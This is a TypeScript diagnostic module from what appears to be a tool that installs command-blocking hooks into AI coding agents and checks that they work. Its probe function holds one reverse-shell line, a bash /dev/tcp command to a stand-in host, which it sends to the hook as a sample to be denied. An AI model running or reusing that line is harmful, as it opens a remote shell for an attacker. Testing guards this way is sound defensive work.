import { spawnSync } from 'node:child_process';
import { randomUUID } from 'node:crypto';
import { statSync } from 'node:fs';
import { dirname, join } from 'node:path';
import * as z from 'zod/mini';
import { selfCommandLine } from '../../system/self.ts';
import { HOST_TIMEOUT } from '../hooks/host.ts';
import { type Agent, HOSTS } from '../hooks/hosts/index.ts';
import { lastStartPath } from '../hooks/run.ts';
import { failed, ok, type Result, unguarded } from './check.ts';
import {
  hasHooks,
  hookCommand,
  type HookedAgent,
  NOT_ON_WINDOWS,
  readHooks,
  type Scope,
  SCOPES,
  settingsFolder,
  settingsPath,
  syntaxProblem,
} from './hooks.ts';
import { checkOpenClaw } from './openclaw.ts';
import { readPlugin } from './plugins.ts';
import { readSettings } from './settings.ts';

export function checkAgent(agent: Agent): Result[] {
  const host = HOSTS[agent];
  const hasProject = host.projectFolder && settingsFolder(host, 'user') !== settingsFolder(host, 'project');
  const scopes = hasProject ? SCOPES : (['user'] as const);
  const results = scopes.flatMap((scope) => checkScope(agent, scope));
  if (results.length === 0)
    return [unguarded(`The hook is not installed. If you use it, run: taintline install ${agent}`)];
  const seen = statSync(lastStartPath(agent), { throwIfNoEntry: false })?.mtime;
  return [
    ...results,
    ...(hasHooks(agent) ? scopes.flatMap((scope) => switchedOff(agent, scope)) : []),
    ...(agent === 'openclaw' ? checkOpenClaw() : []),
    seen ? ok(`It last started a session with the hook at ${seen.toISOString()}.`) : neverSeen(agent),
    ...HOSTS[agent].unguarded.map(unguarded),
  ];
}

function neverSeen(agent: Agent): Result {
  const trust = agent === 'codex' ? ' It skips hooks until you type /hooks there and trust them.' : '';
  return unguarded(`It has not called the hook yet. Start a new session, then run this again.${trust}`);
}

const switchesSchema = z.looseObject({
  disableAllHooks: z.optional(z.unknown()),
  hooksConfig: z.optional(
    z.looseObject({ enabled: z.optional(z.unknown()), disabled: z.optional(z.array(z.unknown())) }),
  ),
});

function switchedOff(agent: HookedAgent, scope: Scope): Result[] {
  const path = settingsPath(agent, scope);
  const folder = agent === 'copilot' ? join(dirname(path), scope === 'user' ? '..' : '../copilot') : dirname(path);
  return [...new Set([path, join(folder, 'settings.json'), join(folder, 'settings.local.json')])].flatMap((file) => {
    const { disableAllHooks, hooksConfig } = readSettings(file, switchesSchema).settings;
    const isOff =
      disableAllHooks === true || hooksConfig?.enabled === false || hooksConfig?.disabled?.includes('taintline');
    return isOff ? failed(`${file} switches the hook off.`) : [];
  });
}

/** The commands that the agent would start, and what is wrong with the file that names them. */
function installed(
  agent: Agent,
  scope: Scope,
): { path: string; commands: string[]; fault?: string; unreadable?: string } {
  if (!hasHooks(agent)) return readPlugin(agent, scope);
  const path = settingsPath(agent, scope);
  const { text, ours } = readHooks(agent, path);
  const missing = HOSTS[agent].events.filter((event) => !ours.some((hook) => hook.event === event));
  const fault = missing.length > 0 ? `has no hook for ${missing.join(', ')}` : undefined;
  const commands = [...new Set(ours.map(({ command }) => command))];
  return { path, commands, fault, unreadable: syntaxProblem(agent, path, text) };
}

function checkScope(agent: Agent, scope: Scope): Result[] {
  const { path, commands, fault, unreadable } = installed(agent, scope);
  if (commands.length === 0) return [];
  if (process.platform === 'win32') return [failed(NOT_ON_WINDOWS)];
  const again = `Run: taintline install ${agent} --scope ${scope}`;
  if (fault) return [failed(`${path} ${fault}. ${again}`)];
  if (unreadable) return [failed(unreadable)];
  return commands.map((command) => {
    // A project's settings may be a stranger's, and this would run what they say.
    if (
      scope === 'project' &&
      ![selfCommandLine(), 'taintline'].some((program) => hookCommand(agent, program) === command)
    ) {
      return unguarded(`The hook in ${path} starts another installation, so it was not tried.`);
    }
    const problem = tryHook(agent, command);
    return problem
      ? failed(`The hook in ${path} ${problem} ${again}`)
      : ok(`The hook in ${path} blocks a dangerous command and passes a harmless one.`);
  });
}

const STOPPED = /"deny"|"type":"stop"/;

/** Starts the installed command as its agent would. The commands in the events are only judged, never run. */
function tryHook(agent: Agent, command: string): string | undefined {
  const session = `doctor-${randomUUID()}`;
  const ask = (line: string): { status: number | null; stdout: string; stderr: string } => {
    const input = JSON.stringify({ ...HOSTS[agent].probe(line, session, process.cwd()), taintline_probe: true });
    return spawnSync(command, { shell: true, input, encoding: 'utf8', timeout: HOST_TIMEOUT * 1000 });
  };
  const harmless = ask('ls');
  if (harmless.status !== 0) return `fails: ${harmless.stderr.trim().split('\n').slice(0, 6).join(' ')}`;
  if (STOPPED.test(harmless.stdout)) return 'stops even `ls`. Check the policy, or reinstall.';
  const dangerous = ask('bash -i >& /dev/tcp/doctor.invalid/4444 0>&1');
  return STOPPED.test(dangerous.stdout)
    ? undefined
    : 'let a dangerous command through. Check the policy, or reinstall.';
}
